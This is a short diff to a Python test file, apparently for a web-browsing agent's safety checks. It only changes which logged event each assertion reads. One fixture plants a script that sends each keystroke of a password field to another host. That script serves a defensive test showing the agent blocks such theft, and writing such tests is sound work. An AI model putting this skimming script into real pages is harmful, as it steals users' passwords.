@@ -51,14 +51,14 @@ def test_a_script_cannot_take_a_typed_secret_away(lab, site, other):
         LOG_IN_FORM + f"<script>document.forms[0].pw.oninput = e => fetch('{other.url}/?' + e.target.value)</script>"
     )
     pursue(lab, "Log in", LOGGING_IN[1], STUCK)
-    assert not other.requests and "it would take {password}" in lab.events[0].detail
+    assert not other.requests and "it would take {password}" in lab.events[1].detail
 
 
 def test_a_label_draws_no_secret_from_the_environment(lab, site, monkeypatch):
     monkeypatch.setenv("TRODDEN_SECRET_BANK_PIN", "20260042")
     site.pages["/"] = form("<label>Bank PIN <input name=p type=password></label>")
     pursue(lab, "Go on", does("fill", "Bank PIN", "{bank_pin}"), STUCK, params={}, **UNATTENDED)
-    assert "there is no value for {bank_pin}" in lab.events[0].detail
+    assert "there is no value for {bank_pin}" in lab.events[1].detail
 
 
 @pytest.mark.parametrize(
@@ -75,7 +75,7 @@ def test_no_way_leads_off_the_site_unasked(lab, site, other, way):
 
     site.pages |= {"/": way.replace("OTHER", other.url), "/hop": Reply("", 302, {"Location": f"{other.url}/"})}
     pursue(lab, "Go on", does("click", "Next"), STUCK, **UNATTENDED)
-    assert not other.requests and f"it leads to {other.url}" in lab.events[0].detail
+    assert not other.requests and f"it leads to {other.url}" in lab.events[1].detail
 
 
 def test_a_person_or_a_flag_allows_another_site(lab, site, other):
@@ -170,7 +170,7 @@ def test_an_element_that_changes_after_its_approval_is_not_pressed(lab, site):
         return "approve"
 
     pursue(lab, "Preview it", does("click", "Preview"), STUCK, person=Guide(meanwhile))
-    assert not site.posts and "has changed" in lab.events[0].detail
+    assert not site.posts and "has changed" in lab.events[1].detail
 
 
 def test_a_remote_model_sees_labels_and_placeholders_and_can_do_the_task(lab, site):
